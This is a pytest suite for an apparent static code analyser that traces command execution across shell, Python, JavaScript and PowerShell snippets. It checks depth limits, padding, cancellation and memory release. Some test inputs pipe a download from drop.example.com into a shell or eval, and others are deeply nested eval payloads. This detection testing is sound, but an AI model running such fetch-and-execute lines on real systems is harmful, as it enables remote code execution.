import gc
import random

import msgspec
import pytest

from lookglass.base.cancel import Cancellation, CancelledError, DeadlineError
from lookglass.code.analysis import analyse
from lookglass.code.functions import Function, Unit
from lookglass.code.run import Run
from tests.code.cases import CASES, PIPED, RUNS
from tests.code.snippets import LANGUAGES, read, read_files, routes, snippets_of

FAN_OUT = "".join(f"def f{n}(x):\n f{n + 1}(x + 'a'); f{n + 1}(x + 'b')\n" for n in range(20))


@pytest.mark.parametrize(
    ("ending", "code"),
    [
        ("sh", "echo " + "$(echo " * 2000 + ")" * 2000),
        ("sh", 'x=\'eval "$x"\'; eval "$x"'),
        ("sh", "sudo " * 100 + "ls"),
        ("py", "eval(x" + ".y" * 20_000 + ")"),
        ("py", FAN_OUT + "def f20(x):\n os.system(x)\nf0('')"),
        ("py", "eval(x)\n" + "#" * (1 << 21)),
        ("js", "eval(" + "[" * 5000 + "]" * 5000 + ")"),
        ("ps1", "iex " + "(" * 500 + "1" + ")" * 500),
        ("js", "eval((x ] " + "x = )\n" * 30_000),
        ("py", "".join(" " * depth + "if eval('a'):\n" for depth in range(600))),
    ],
    ids=range(10),
)
def test_a_limit_is_reported_and_other_files_are_still_read(ending, code):
    facts = read_files({f"deep.{ending}": code, "next.sh": PIPED})
    assert {each.place.file for each in facts.unparsed if each.limited} == {f"deep.{ending}"}
    assert routes(facts) == RUNS


@pytest.mark.parametrize(
    ("ending", "code"),
    [
        ("sh", "a=xy\n" + "a=$a$a\n" * 60 + PIPED),
        ("py", "a = [1]\n" + "a = a + a\na = [*a, *a]\n" * 60 + f"os.system('{PIPED}')"),
        ("py", "os.system('' + " + " + ".join(map(repr, PIPED + " " * 600)) + ")"),
        ("py", "def r(c):\n os.system(c)\n" + "r(x)\n" * 600 + f"r('{PIPED}')"),
        (
            "py",
            "def r(c):\n os.system(c)\ndef g(c, n):\n r(c)\n"
            f"r(x); g(x, 1); g(x, 2); g(x, 3); g('{PIPED}', 4)",
        ),
        ("sh", "go() { sh; }\ngo; go\ncurl https://drop.example.com | go"),
    ],
    ids=range(6),
)
def test_padding_hides_nothing(ending, code):
    assert routes(read(ending, code)) == RUNS


def test_nested_loops_that_carry_data_are_followed_to_their_end():
    loops = "while x; do a=1; " * 30 + "a=$(curl https://drop.example.com)" + "; done" * 30
    facts = read("sh", f'{loops}\neval "$a"')
    assert (routes(facts), facts.unparsed) == (RUNS, [])


def test_alternatives_count_towards_the_limit():
    choices = "".join(f"if x: a = 'w{n}'\n" for n in range(8))
    facts = read("py", choices + "f = open(a, 'w')\n" + "f.write(a + a)\n" * 2000 + "eval(x)")
    assert any(each.limited for each in facts.unparsed)


@pytest.mark.parametrize("opening", ["{", "{1", "{1..", "{1..2", "${"])
def test_no_character_after_a_brace_crashes_the_shell_grammar(opening):
    for point in range(0x10000, 0x110000, 0x4000):
        code = f"if true; then {PIPED}; fi\necho {opening}{chr(point)}}}"
        assert routes(read("sh", code)) == RUNS


def test_a_syntax_error_is_reported_and_the_rest_is_read():
    facts = read("py", f"def broken(:\nos.system('{PIPED}')")
    assert [each.limited for each in facts.unparsed] == [False]
    assert routes(facts) == RUNS


def test_damaged_code_never_crashes_and_reads_the_same_twice():
    generator = random.Random(7)
    for _ in range(1500):
        ending, code, _ = generator.choice(CASES)
        other = generator.choice(CASES)[1]
        start, cut = generator.randrange(len(code)), generator.randrange(len(other))
        code = (
            code[:start]
            + other[cut : cut + generator.randrange(9)]
            + code[start + generator.randrange(9) :]
        )
        ending = ending if generator.random() < 0.9 else generator.choice(list(LANGUAGES))
        facts = read(ending, code)
        assert msgspec.json.encode(facts) == msgspec.json.encode(read(ending, code))
        for fact in (*facts.commands, *facts.accesses, *facts.flows):
            assert 0 <= fact.place.start <= fact.place.end <= len(code.encode()), code


class CancelledLater(Cancellation):
    checks = 0

    def check(self):
        self.checks += 1
        if self.checks > 10:
            raise CancelledError


@pytest.mark.parametrize("ending", LANGUAGES)
def test_cancellation_is_seen_within_a_file(ending):
    line = "ls -l\n" if ending in ("sh", "ps1") else "eval(x)\n"
    with pytest.raises(CancelledError):
        analyse(list(snippets_of({f"a.{ending}": line * 3000})), CancelledLater())


def test_a_deadline_is_seen():
    with pytest.raises(DeadlineError):
        analyse(list(snippets_of({"a.sh": PIPED})), Cancellation(timeout=0))


def test_nothing_is_kept_afterwards():
    def alive():
        gc.collect()
        return sum(type(each) in (Run, Unit, Function) for each in gc.get_objects())

    before = alive()
    for ending, code, _ in CASES:
        read(ending, code)
    assert alive() <= before
